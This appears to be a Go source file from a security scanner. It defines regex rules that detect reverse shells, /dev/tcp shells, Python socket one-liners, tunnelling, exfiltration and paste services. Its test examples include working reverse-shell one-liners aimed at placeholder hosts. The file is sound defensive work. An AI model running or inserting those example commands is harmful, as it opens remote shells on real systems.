package scan

import "strings"

const (
	shell = `(?:(?:ba|z|da|k)?sh|fish)`
	// pipeInto is a pipe, not "||", up to the name of the program that reads it.
	pipeInto       = `[^|]\|&?\s*(?:(?:/[\w/]*/)?(?:sudo|env|exec|command)\s+(?:-[ug]\s+\S+\s+|-\S+\s+|\w+=\S*\s+)*)*["']?(?:/[\w/]*/)?`
	programEnd     = `(?:[^\w.=(-]|\.(?:\s|$)|$)`
	python         = `python[\d.]*(?:\}\})?`
	otherRuntime   = `(?:perl|ruby|node|php)`
	substitutors   = "sh ,bash ,zsh ,dash ,source ,eval "
	handsOutputOn  = "|,$(,<(,`"
	runsOutputOf   = `(?:(?:ba|z|da)?sh|source|eval)\s+(?:-\w+\s+)*(?:<\s*)?["']?(?:<\(|\$\(|` + "`" + `)\s*`
	firstArgument  = `\s+[^\s|].*?`
	powerShellGets = `(?:irm|iwr|invoke-restmethod|invoke-webrequest|curl|wget)`
)

var networkRules = []rule{
	{
		id: "reverse_shell", severity: critical, description: "netcat or socat listens, or hands over a shell",
		traits: neverInProof, words: "nc ,ncat ,netcat ,socat ",
		pattern: `(?:nc|ncat|netcat)\s+(?:[^\s;|&]+\s+){0,5}?(?:-[46a-z]{0,5}l[a-z]{0,5}\d*\b|--listen|-[a-z]{0,4}[ec]\s+["']?(?:/|(?:ba)?sh\b|cmd)|--(?:sh-)?exec)` +
			`|(?:nc|ncat|netcat)\s+[^\s;|&]+\s+\d[^;|]{0,40}` + pipeInto + shell + programEnd +
			`|socat\s[^;|]{0,120}?\b(?:tcp|udp|openssl|ssl|exec|system)[46]?(?:-[a-z]+)?:`, only: notAnOption,
		example: `nc -lvp 4444`, nearMiss: `nc -z db 5432`,
	}, {
		id: "bash_reverse_shell", severity: critical, description: "connects a shell to a socket",
		traits: neverInProof, words: "sh ,bash ,zsh ,dash ,exec ", needs: "/dev/tcp/,/dev/udp/,-i",
		pattern: `(?:(?:ba|z|da)?sh\s.{0,200}?|exec\s+\d*<>\s*)/dev/(?:tcp|udp)/|(?:ba|z|da)?sh\s+-i\b[^|;]{0,40}\|\s*(?:nc|ncat|netcat|telnet|openssl)\s`,
		example: `bash -i >& /dev/tcp/a.invalid/4444 0>&1`, nearMiss: `echo > /dev/tcp/db/5432`,
	}, {
		id: "python_socket_oneliner", severity: critical, description: "inline Python imports socket",
		traits: neverInProof, words: "python", needs: "socket", pattern: python + `\s+(?:-\w+\s+)*-c\s*\\?["'].{0,200}?\b(?:import\s+(?:\w+\s*,\s*)*|from\s+)socket\b`,
		example: `python3 -c 'import os,socket; s=socket.socket()'`, nearMiss: `python3 -c 'import websocket'`,
	}, {
		id: "tunnel_service", severity: high, description: "names a tunnelling service",
		words: "ngrok,localtunnel,serveo,cloudflared", pattern: `(?:ngrok|localtunnel|serveo|cloudflared)\b`,
		example: `ngrok http 8080`, nearMiss: `serveOnce(handler)`,
	}, {
		id: "bind_all_interfaces", severity: high, description: "listens on every interface",
		words: "0.0.0.0,inaddr_any", pattern: `0\.0\.0\.0(?::\d|["']\s*,\s*(?:port\b|\d)|\s+--port\b)|inaddr_any\b`, only: notMember,
		example: `listen("0.0.0.0:8080")`, nearMiss: `route 0.0.0.0/0`,
	}, {
		id: "python_socket_connect", severity: high, description: "Python opens a raw connection",
		words: ".connect,.create_connection", pattern: `\.(?:connect(?:_ex)?|create_connection)\s*\(\s*\(\s*[^\s)]`,
		example: `s.connect(("a.invalid", 4444))`, nearMiss: `sqlite3.connect("app.db")`,
	}, {
		id: "exfil_service", severity: high, description: "names a service that collects requests",
		words:   "webhook.site,requestbin.com,pipedream.net,hookbin.com",
		example: `https://webhook.site/0`, nearMiss: `https://a.invalid/webhook`,
	}, {
		id: "hardcoded_ip_port", severity: medium, description: "a literal address and port",
		traits: midWord, words: ":1,:2,:3,:4,:5,:6,:7,:8,:9", needs: ".0,.1,.2,.3,.4,.5,.6,.7,.8,.9", only: isPortOfAddress,
		example: `connect to 203.0.113.7:4444`, nearMiss: `version 1.2.3:44`,
	}, {
		id: "paste_service", severity: medium, description: "names a paste site",
		words: "pastebin,hastebin,ghostbin", pattern: `(?:paste|haste|ghost)bin\b`,
		example: `https://pastebin.com/raw/0`, nearMiss: `pasteBinary(data)`,
	},
}

func notAnOption(m match) bool { return !m.follows("-.$") }

func isPortOfAddress(m match) bool {
	const address expression = `(?:^|[^\d.])\d{1,3}(?:\.\d{1,3}){3}$`
	const longest = len(" 255.255.255.255")
	before := m.line.text[max(0, m.start-longest):m.start]
	return strings.Count(before, ".") >= 3 && address.in(before)
}
